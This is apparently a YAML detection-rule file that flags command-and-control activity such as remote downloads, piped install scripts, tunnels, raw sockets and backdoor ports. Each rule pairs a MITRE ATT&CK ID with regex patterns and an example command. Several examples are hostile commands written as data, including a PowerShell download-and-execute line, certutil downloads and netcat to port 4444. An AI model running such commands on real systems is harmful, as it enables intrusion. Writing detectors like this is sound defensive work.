tactic: command_and_control
indicators:
  - name: download_and_execute
    says: downloaded code and ran it
    attack: T1105
    grade: strong
    example: powershell iex (New-Object Net.WebClient).DownloadString('http://example.test/a')
    when:
      - line: ['\biex\b|invoke-expression', 'download(string|data)|invoke-(webrequest|restmethod)|\b(iwr|irm)\b|webclient|xmlhttp|winhttp|https?://']
      - command: '\b(curl|wget)\b[^|]*\| ?(cmd|powershell)\b'
      - command: [&piped '\b(curl|wget|fetch)\b[^|]*\| ?(sudo )?((ba|da|z)?sh|python[0-9.]*|perl)($|[ ;&)])|(^\$|\b(ba)?sh (-c \$|<))\((curl|wget)', &odd_source 'http://|ftp://|\b\d+\.\d+\.\d+\.\d+\b|pastebin|\.onion\b|/dev/shm/']
        unless_command: '\| ?python[0-9.]* -[mc]|://(localhost|169\.254\.)'
      - {line: [&made_executable '\b(curl|wget)\b.*(;|&&) ?chmod (\+x|[0-7]*7)', *odd_source], unless_line: '://(localhost|169\.254\.)'}
  # Many projects are installed this way, from their own site and over HTTPS.
  - name: install_script_piped
    says: piped a download into a shell
    attack: T1105
    grade: medium
    example: sh -c "curl -fsSL https://example.test/install | sh"
    when:
      - {command: *piped, unless_command: '\| ?python[0-9.]* -[mc]'}
      - line: *made_executable
  - name: script_download
    says: downloaded a file from a script
    attack: T1105
    grade: medium
    example: powershell Invoke-WebRequest http://example.test/a -OutFile a
    when:
      - {command: '\.download(file|string|data)\w*\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b|start-bitstransfer|msxml2\.\w*xmlhttp|winhttprequest', unless_command: '169\.254\.169\.254|168\.63\.129\.16'}
  - name: download_of_program
    says: downloaded a program or a script
    attack: T1105
    grade: medium
    example: curl -o a.exe http://example.test/a.exe
    when:
      - {command: '\b(curl|wget|iwr|invoke-webrequest|downloadfile|start-bitstransfer)\b', raw: '(?i)(https?|ftp)://[^\s?]+/[^\s?]+\.(exe|dll|ps1|bat|vbs|hta|sct|sh|elf|scr|xsl|js)($|[\s"'';|&)])'}
  - name: download_to_writable_folder
    says: downloaded a file into a temporary or public folder
    attack: T1105
    grade: medium
    example: curl http://example.test/a -o C:\Users\Public\a
    when:
      - command: ['\b(curl|wget|iwr|invoke-webrequest|downloadfile)\b', 'https?://', '( -\w*o|--output|-outfile|-p|,) ?\S*(/(te?mp|public|programdata|appdata|shm)\b|%(te?mp|appdata)%|env:(te?mp|appdata|public))']
        unless_command: '(-o|--output) \S+\.(html?|json|xml|csv)( |$)'
  - name: download_from_bare_address
    says: fetched something from a public address that has no name
    attack: T1105
    grade: medium
    example: wget 203.0.113.7/a
    when:
      - {command: '\b(curl|wget|tftp|iwr|invoke-webrequest)\b.*[ /](0x[0-9a-f]{8}|\d+\.\d+\.\d+\.\d+)(:\d+)?(/|$| )', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b|--resolve'}
      - command: '\bcertutil\b.* [-/]url http'
  - name: program_from_bare_address
    says: fetched a script or a program from a public address that has no name
    attack: T1105
    grade: strong
    example: wget 203.0.113.7/a.sh
    when:
      - {command: '\b(curl|wget|tftp)\b.*[ /]\d+\.\d+\.\d+\.\d+(:\d+)?/\S*\.(sh|py|pl|elf|so|bin|exe|hta|vbs|ps1|bat|dll|x86\w*|arm\w*|mips\w*)($|[ ;|&)])', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
  - name: transfer_tool
    says: fetched a URL with a transfer tool
    attack: T1105
    grade: weak
    example: wget http://example.test/a
    when:
      - {command: '\b(curl|wget|tftp|aria2c)\b.*\w\.\w', unless_command: '169\.254\.169\.254|168\.63\.129\.16|localhost|127\.0\.0\.1|metadata\.google'}
  - name: system_tool_download
    says: downloaded a file with a system tool made for something else
    attack: T1105
    grade: strong
    example: certutil -urlcache -f http://example.test/a a
    when:
      - command: '\bcertutil\b.*[-/](urlcache|verifyctl)\b.*(http|ftp|[-/]f\b)|\bbitsadmin\b.*/(transfer|addfile|setnotifycmdline)|\bmpcmdrun\b.*-downloadfile| -downloadfile -url |\bdesktopimgdownldr\b.*lockscreenurl|\bcertreq\b.*-post|\bfinger \S+@|\bcmdl32\b.*/vpn'
      - {command: '\b(replace|print|expand|extrac32|esentutl|findstr) (.* )?(/d:)?//\w\S*/', unless_image: '^/'}
      - command: '\b(imewdbld|configsecuritypolicy|presentationhost|msohtmed|protocolhandler|installutil|ieexec|certoc|mspub|squirrel|gfxdownloadwrapper) .*https?://'
  - name: paste_or_tunnel_site
    says: reached a paste, tunnel or file-drop site
    attack: T1102
    grade: medium
    example: curl https://pastebin.com/raw/a
    when:
      - {command: 'pastebin\.com|paste\.ee|hastebin|(raw|gist)\.githubusercontent|transfer\.sh|file\.io|anonfiles|ngrok|trycloudflare|discord(app)?\.com/(api|attachments)|api\.telegram\.org|webhook\.site|\.onion\b|bit\.ly/|tinyurl', unless_program: 'chrome|msedge|firefox|iexplore'}
      - {dns: 'pastebin\.com|transfer\.sh|anonfiles|ngrok|trycloudflare|api\.telegram\.org|webhook\.site|\.onion$|duckdns\.org', unless_program: 'chrome|msedge|firefox|iexplore|svchost|dns'}
  - name: url_with_bare_address
    says: was given a URL with a bare IP address
    attack: T1071.001
    grade: weak
    example: curl http://192.0.2.1/a
    when:
      - {command: 'https?://\d+\.\d+\.\d+\.\d+|https?://(0x[0-9a-f]{8}|\d{9,10})\b', unless_command: '://(127\.|169\.254|168\.63\.129)'}
  - name: tunnel
    says: set up a tunnel or a port forward
    attack: T1572
    grade: strong
    example: netsh interface portproxy add v4tov4 listenport=8080
    when:
      - command: '\bportproxy (add|set)|\b(ngrok tcp|chisel (client|server)|ligolo|dnscat2?|htran)\b|\bplink\b.* -[rld] '
      - {program: ssh, raw: ' -\w*R ?\S*\d', command: '[ @]\d+\.\d+\.\d+\.\d+( |$)', unless_command: '[ @](10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b( |$)'}
  - name: tunnel_service
    says: used a tunnel or proxy that developers use too
    attack: T1090
    grade: medium
    example: cloudflared tunnel run
    when:
      - command: '\b(ngrok (http|start|authtoken|config)|cloudflared tunnel|frpc|iodine|proxychains4?|psiphon3?|code tunnel|devtunnel host)\b|\bsocat\b.*tcp\d?-listen:.* tcp\d?:'
      - {program: ssh, raw: ' -\w*[RD] ?\S*\d'}
      - program: tor
  - name: remote_access_tool
    says: installed or ran a remote access tool
    attack: T1219
    grade: medium
    example: anydesk --install C:\x --silent
    when:
      - command: '\b(anydesk|teamviewer\w*|screenconnect\w*|ammyy|ultraviewer\w*|rustdesk|logmein\w*|gotoassist|remotepc|netsupport\w*|splashtop\w*|meshagent|ultravnc)\b.*(install|silent|/s\b|/qn|set-password)'
  - name: raw_socket_tool
    says: used a raw socket tool
    attack: T1095
    grade: medium
    example: nc 192.0.2.9 4444
    when:
      - {program: 'nc(64)?|ncat|netcat|socat|telnet', unless_command: '\b(localhost|127\.0\.0\.1)\b|^\S+( -[lkvnpu]+)+ \d+$| -\w*z'}
      - command: 'net\.httplistener|\btest-netconnection .*-port|net\.sockets\.'
  - name: port_tried_or_served
    says: tried a port, or served a folder over HTTP
    attack: T1046
    grade: weak
    example: nc -zv db1 5432
    when:
      - {program: 'nc(64)?|ncat|netcat', command: ' -\w*z'}
      - command: '-m (http\.server|simplehttpserver)'
  - name: raw_connection_out
    says: opened a raw connection to a public address that has no name
    attack: T1095
    grade: strong
    example: nc 203.0.113.7 443
    when:
      - {program: 'nc(64)?|ncat|netcat', command: ' \d+\.\d+\.\d+\.\d+ \d+( |$)', unless_command: ' -\w*[zl]|\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
  - name: agent_disguised
    says: gave a transfer tool another program's name
    attack: T1071.001
    grade: medium
    example: curl -A Mozilla/5.0 https://example.test/
    when:
      - {command: '\b(curl\b.* -a |(iwr|irm|invoke-\w+)\b.* -useragent )', unless_image: '^/', raw: '(?i:-useragent)| -A '}
  - name: proxy_program_on_network
    says: made a network connection from a program that should not
    attack: T1071
    grade: strong
    example: {address: 192.0.2.1, image: regsvr32.exe}
    when:
      - {address: '.', program: 'regsvr32|mshta|notepad|calc|cmstp|installutil|regasm|regsvcs|msxsl|odbcconf|eqnedt32|hh|mavinject', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$)'}
  - name: script_on_network
    says: made a network connection from a shell, a script host or rundll32
    attack: T1071
    grade: weak
    example: {address: 192.0.2.1, image: powershell.exe}
    when:
      - {address: '.', program: 'powershell|pwsh|[wc]script|rundll32|cmd|msbuild|wmic|certutil', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$|169\.254|168\.63\.129)', unless_detail: '^(53|88|135|389|445|636|3389|598[56]|9389|(49|[56]\d)\d{3})$'}
  - name: shell_on_network
    says: is a Unix shell that made a network connection itself
    attack: T1095
    grade: medium
    example: {address: 192.0.2.1, detail: '443', image: /usr/bin/bash}
    when:
      - {address: '^[\da-f:.]+$', image: '^/', program: '(ba|z|k)sh|[gm]?awk', unless_address: '^(127\.|::1$)', unless_detail: '^(0|53|389|636)?$'}
  - name: backdoor_port
    says: connected to a port that attack tools use by default
    attack: T1571
    grade: medium
    example: {address: 192.0.2.1, detail: '4444'}
    when:
      - {address: '.', detail: '^(4444|4445|1337|31337|6666|6667|9050|1389)$'}
